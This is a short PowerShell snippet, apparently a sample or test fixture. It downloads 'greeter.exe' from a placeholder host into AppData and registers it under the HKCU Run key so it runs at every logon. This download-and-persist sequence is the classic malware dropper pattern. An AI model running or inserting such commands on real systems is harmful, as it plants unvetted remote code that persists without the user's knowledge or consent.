$to = "$env:APPDATA\greeter.exe"
Invoke-WebRequest 'http://files.test/greeter.exe' -OutFile $to
$key = 'HKCU:\Software\Microsoft\Windows\CurrentVersion\Run'
Set-ItemProperty $key -Name Greeter -Value $to
